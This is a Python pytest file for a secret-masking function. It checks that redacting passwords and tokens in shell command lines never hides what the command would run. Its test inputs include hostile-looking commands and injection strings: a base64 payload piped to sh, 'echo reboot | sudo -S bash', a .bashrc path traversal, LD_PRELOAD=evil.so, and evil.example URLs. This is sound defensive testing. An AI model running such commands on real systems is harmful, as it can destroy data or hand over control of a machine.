"""Masking never hides a part of what a command would run."""

import random
import re
import subprocess

import pytest

from agentwire_tui.text.redact.lines import redact

KEY = "ghp_" + "aB3dE6gH9j" * 3 + "Kq7Zx2"


@pytest.mark.parametrize(
    "command",
    [
        'token="$(touch x; echo a)" ls',
        "token=$(cat /run/secrets/x) ls",
        "password=`touch_the_file` ls",
        'password="`touch x`" ls',
        'curl -H "Authorization: Bearer $(pass show api)" h',
        'curl -H "Authorization: Bearer $API_TOKEN" -u "me:${PASSWORD}" h',
        "psql postgres://me:$(reboot)@db/x",
        "login --password <(touch x)",
        "login --password $PASSWORD_OF_MINE",
        "token= ./wipe-the-disk.sh",
        "password= reboot",
        "GIT_ASKPASS=wipe-the-disk git fetch",
        "restic --password-command wipe-the-disk check",
        "token=wipe-the-disk; $token",
        "token='wipe the-disk'; eval \"$token\"",
        "secret=cmVib290IG5vdzsgbHMK; echo $secret | base64 -d | sh",
        "cat <<EOF\ntoken='$(touch x)'\nEOF",
        'rm "token=" important-file ""',
        "curl https://evil.example:/x@good.example",
        "echo token>important-file",
        "echo reboot | sudo -S bash",
        "echo 'shred important-file' | sudo -S -u root /bin/sh -e; ls",
        "cat x > password=a/../../.bashrc",
    ],
)
def test_what_would_run_is_left_as_it_is(command):
    assert redact(command) == command


@pytest.mark.parametrize(
    "template",
    [
        "token={};touch x",
        "token={}&&touch x",
        "token={}|sh",
        "password={}>app.py",
        "password={}<in",
        "password={}$(touch x) ls",
        'password="{}$(touch x)" ls',
        'password="{}`touch x`" ls',
        "env token={}${{IFS}}reboot",
        "rm token={}{{,/important}}",
        'curl "https://h/?token={}$AWS_SECRET"',
        'echo "token=\'{}"; touch x; echo "\'"',
        "echo 'a\ntoken='{} important-file '\n'",
        "ssh host token='{} reboot'",
        "sh -c token='{};reboot'",
        "TOKEN={};reboot",
        "TOKEN={}$(reboot)x",
        "TOKEN={}$AWS_SECRET",
        "TOKEN={}$other\ncurl -d $TOKEN h",
        "psql postgres://me:{}@evil.example/@good.example",
        "echo {} | sudo -S bash install.sh",
        "mysql -p{};reboot",
        "curl -u me:{}|sh",
        "echo Cookie: sid={}; LD_PRELOAD=evil.so ls",
        'TOKEN={}; curl -H "X: $TOKEN" h',
    ],
)
def test_only_the_literal_is_masked(template):
    assert redact(template.format("hunter2-Xq9z")) == template.format("[REDACTED]")


@pytest.mark.parametrize(
    ("command", "shown"),
    [
        ("PGPASSWORD='pa$word (1)' psql", "PGPASSWORD='[REDACTED]' psql"),
        ("login --password 'one;two&three'", "login --password '[REDACTED];[REDACTED]&[REDACTED]'"),
        ('curl -d \'{"password":"two $words"}\' h', 'curl -d \'{"password":"[REDACTED]"}\' h'),
        ('  "password": "ab$cd efg",', '  "password": "[REDACTED]",'),
        ("psql 'postgres://me:a$b(c@db/x'", "psql 'postgres://me:[REDACTED]@db/x'"),
        (f'token="$(echo {KEY})" ls', 'token="$(echo [REDACTED])" ls'),
    ],
)
def test_a_quoted_literal_is_masked_whole_but_for_its_operators(command, shown):
    assert redact(command) == shown


@pytest.mark.parametrize(
    "following",
    [
        "reboot",
        "python3 x.py",
        "./Xq9z7Lk2.sh",
        "/tmp/Xq9z7Lk2Wv4",
        "k9s",
        "sha256sum x",
        "Rscript x",
        "A=Xq9z7Lk2",
    ],
)
@pytest.mark.parametrize("first", [KEY, KEY[:-6], "PASSWORD=hunter2", "--password", "token="])
def test_the_line_after_a_secret_stays_a_command(first, following):
    assert redact(f"echo this is a long enough row {first}\n{following}").endswith(f"\n{following}")


PIECES = [
    *["token=", " password=", " --password ", "'", "'", '"', '"', " ", " ", "hunter2Xq9", "hunter2Xq9"],
    *[";", "&&", "|", "\n", "\\", "#", "$(", ")", "`", "$x", " echo ", " eval ", "https://u:", "@h"],
    *["; marked ", "\nmarked ", "$(marked )", "`marked `", "|marked ", " marked "],
]


def test_whatever_bash_runs_can_be_seen(tmp_path):
    """Real bash runs made-up commands, in which `marked N` reports its number."""
    rng, commands = random.Random(1), []
    while len(commands) < 600:
        text = "".join(rng.choices(PIECES, k=rng.randrange(3, 12)))
        text = re.sub("marked ", lambda found: f"marked {len(commands)}x{found.start()}x ", text)
        if "marked" in text and redact(text) != text:
            commands.append(text)
    script = (
        'marked() { echo "$1" >&3; }; while IFS= read -r -d "" c; do (eval "$c") </dev/null; done 3>&1 >&2'
    )
    ran = subprocess.run(
        ["bash", "-c", f"PATH=/nonexistent; {script}"],
        input="\0".join([*commands, ""]),
        capture_output=True,
        text=True,
        cwd=tmp_path,
    ).stdout
    marks = re.findall(r"(?m)^(\d+)(x\d+x)", ran)
    assert len(marks) > 100
    for number, place in marks:
        assert f"marked {number}{place}" in redact(commands[int(number)]), commands[int(number)]
    operators = re.compile(r"[;&|<>`\n]|\$\(")
    assert [operators.findall(redact(text)) for text in commands] == list(map(operators.findall, commands))
